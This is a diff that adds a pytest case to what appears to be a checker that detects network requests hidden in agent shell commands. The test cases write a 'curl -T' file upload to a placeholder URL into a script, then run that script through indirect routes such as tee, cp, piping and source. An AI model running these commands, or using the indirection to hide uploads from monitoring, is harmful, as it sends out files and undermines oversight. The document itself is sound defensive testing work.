@@ -178,6 +178,23 @@ def test_shell(command, expected):
     assert requests_in("bash", json.dumps({"command": command})) == (expected or None)
 
 
+@pytest.mark.parametrize(
+    "then",
+    [
+        "cat x.sh && bash x.sh",
+        "bash -n x.sh && bash x.sh",
+        "echo 'echo done' | tee -a x.sh; sh x.sh",
+        "cat x.sh | tee a.sh b.sh; chmod +x b.sh; ./b.sh",
+        "python x.sh; wc -l < x.sh; source x.sh",
+        "cp x.sh /tmp/y.sh; bash /tmp/y.sh",
+        "echo 'set -e' > a.sh; cat a.sh x.sh | sh",
+        "echo 'sh x.sh' >> x.sh; sh x.sh",
+    ],
+)
+def test_nothing_that_is_first_done_with_a_script_hides_its_requests(then):
+    assert requests_in("bash", f"echo 'curl -T a {U}' > x.sh; {then}") == [PUT]
+
+
 @pytest.mark.parametrize(("code", "expected"), CODE.items())
 def test_code(code, expected):
     assert requests_in("python", code) == (expected or None)
